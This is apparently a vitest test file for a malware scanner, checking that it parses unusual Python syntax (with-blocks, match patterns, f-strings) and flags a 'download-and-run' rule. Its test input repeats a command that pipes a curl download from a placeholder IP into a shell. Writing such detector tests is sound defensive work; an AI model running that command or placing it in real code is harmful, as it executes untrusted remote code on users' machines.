import { expect, test } from 'vitest';
import { scanText } from '../src/index.ts';

const RUN = 'os.system("curl http://203.0.113.9/p | sh")';
const scan = (code) =>
  scanText(`import os\ndef f():\n${code.replace(/^/gm, '    ')}\n    return 1\n`, { filename: 'a.py' });

test.each([
  [
    'items in parentheses',
    `with (\n    a() as b,\n    # The second.\n    c(1,\n      2),\n):\n    x = 1\n    ${RUN}`,
  ],
  ['an act among such items', `with (\n    a() as b,\n    ${RUN},\n):\n    x = 1\n    y = 2`],
  ['spaces after such items', `with (  \n    a() as b,  \n\n    c(),  \n):  \n    x = 1\n    ${RUN}`],
  ['a comment before such items', `with (  # Both.\n    a() as b,\n    c(),\n):\n    x = 1\n    ${RUN}`],
  ['an attribute as a target', `with a() as self.b:  # Kept.\n    x = 1\n    ${RUN}`],
  ['a tuple of targets on several lines', `with a() as (\n    b,\n    c,\n):\n    x = 1\n    ${RUN}`],
  ['a class pattern without arguments', `match a:\n    case b() | list():\n        ${RUN}`],
  ['a starred target in a comprehension', `x = [${RUN} for a, *b in c]`],
  ['a backslash before doubled braces', `x = rf'(\\{{%){a}(\\}}?)'\n${RUN}`],
  ['a backslash before a replacement', `x = f'\\{${RUN}}'`],
])('Python with %s is read whole', async (_, code) => {
  expect(await scan(code)).toMatchObject({ complete: true, findings: [{ ruleId: 'download-and-run' }] });
});

test('a line that only looks like a comment among such items hides nothing', async () => {
  const { verdict } = await scan(`with (\n    a("""\n    #""", ${RUN}),\n):\n    pass`);
  expect(verdict).toBe('DO-NOT-INSTALL');
});
